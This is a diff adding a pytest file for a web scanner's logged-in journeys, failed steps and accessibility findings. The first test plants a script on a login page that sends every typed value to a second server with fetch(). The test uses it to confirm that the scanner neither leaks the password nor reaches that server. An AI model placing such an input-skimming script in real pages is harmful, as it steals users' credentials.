@@ -1,0 +1,97 @@
+"""Logins and journeys on a real server, through the service."""
+
+import itertools
+from urllib.parse import parse_qs
+
+import pytest
+
+from preflight.engines.web import engine
+from preflight.engines.web.journeys import Journey, Step
+from preflight.engines.web.options import Limits
+from preflight.platform.egress.policy import EgressPolicy
+from tests.harness.web import Answer, page, redirect
+from tests.web.scanning import request
+
+SECRET = "leek & 9"
+FORM = '<form method="post" action="/enter"><label>Password <input type="password" name="word"></label>{}</form>'
+LOGIN = {"start": "/login", "steps": [{"fill": "Password", "value": SECRET}, {"click": "Log in"}]}
+STANDARD = {"options": {"depth": "standard"}}
+PICTURE = '<img src="{}.png" width="90" height="90">'
+
+
+def guarded(pages, visits=1000, script=""):
+    """Routes behind a login that ends after so many visits."""
+    left, tokens = {}, itertools.count()
+
+    def enter(request):
+        if parse_qs(request.body.decode()).get("word") != [SECRET]:
+            return redirect("/login")
+        left[token := f"token={next(tokens)}"] = visits
+        return Answer(status=303, headers={"Set-Cookie": token, "Location": "/"})
+
+    def behind(body):
+        def answer(request):
+            if not left.get(token := request.headers["Cookie"]):
+                return redirect("/login")
+            left[token] -= 1
+            return body
+
+        return answer
+
+    login = page(FORM.format(f"<button>Log in</button>{script}"))
+    return {"/login": login, "/enter": enter} | {path: behind(body) for path, body in pages.items()}
+
+
+def test_a_journey_shows_its_states_and_keeps_its_secret(service, tenant, web_server, caplog):
+    other = web_server({"*": "Thanks"})
+    leak = f"<script>oninput = (event) => fetch('{other.url}/?' + encodeURIComponent(event.target.value))</script>"
+    late = "setTimeout(() => order.hidden = false, 1200)"
+    order = f"""<button onclick="{late}">New order</button><div id=order hidden>{PICTURE.format("bag")}
+        <label>Size <select onchange="note.hidden = false"><option>Small<option>Large</select></label>
+        <p id=note hidden style="color:#aaa">Hello {SECRET}</p></div>"""
+    site = web_server(guarded({"/": page(order)}, script=leak))
+    steps = [{"click": "new order"}, {"wait_for": "Size"}, {"scan": "form"}, {"select": "Size", "value": "Large"}]
+    journeys = [{"name": "order", "steps": [*steps, {"scan": "large"}]}]
+    scan = tenant.scan({"type": "url", "url": site.url, "login": LOGIN, "journeys": journeys}, **STANDARD)
+    states = {each["rule_id"]: each["location"]["state"] for each in tenant.findings(scan, outcome="failed")}
+    assert states == {
+        "web.image-alt": "Journey “order”: Go to the page, click “new order” (“form”)",
+        "web.contrast": "Journey “order”: Go to the page, click “new order”, select “Size” (“large”)",
+    }
+    report = str(tenant.findings(scan)) + str(scan) + caplog.text
+    assert ("leek" in report, other.seen, len(site.requests_for("/enter"))) == (False, [], 1)
+
+
+def test_a_step_that_fails_is_named_with_the_nearest_names(web_server):
+
+    site = web_server({"/": page("<button>Send the order</button><a href=/a>Beans</a>")})
+    journey, web = (
+        Journey("order", None, (Step("click", "Send order"),)),
+        engine.WebEngine(limits=Limits(step_seconds=1)),
+    )
+    try:
+        with web.session(EgressPolicy([site.host], public=False)) as session:
+            trip = session.take(journey, site.url, request(), ())
+    finally:
+        web.close()
+    assert trip.failure.startswith("Step 1, click “Send order”, failed.")
+    assert trip.failure.endswith("The nearest names are “Send the order”, “Beans”.")
+
+
+@pytest.mark.parametrize("member", ["login", "journeys"])
+def test_a_failed_step_is_no_pass(tenant, web_server, member):
+    steps = {"steps": [{"click": "css=[["}]}
+    asset = {"type": "url", "url": web_server({"/": page()}).url}
+    scan = tenant.scan(asset | {member: steps if member == "login" else [steps | {"name": "a"}]}, **STANDARD)
+    assert scan["result"] == "incomplete"
+
+
+def test_a_site_scan_signs_in_again_and_follows_hash_routes(tenant, web_server):
+    paths = [f"/p{number}" for number in range(6)]
+    view = f"<div id=view></div><script>if (location.hash) view.innerHTML = '{PICTURE.format('cart')}<p>Cart'</script>"
+    pages = {"/": page(view, [*paths, "/#/cart"])} | {each: page(PICTURE.format(each)) for each in paths}
+    site = web_server(guarded(pages, visits=4))
+    scan = tenant.scan({"type": "site", "url": site.url, "login": LOGIN})
+    found = {each["page"]["url"].removeprefix(site.url) for each in tenant.findings(scan, rule_id="web.image-alt")}
+    assert (scan["result"], found) == ("detected_failures", {*paths, "/#/cart"})
+    assert len(site.requests_for("/enter")) > 1
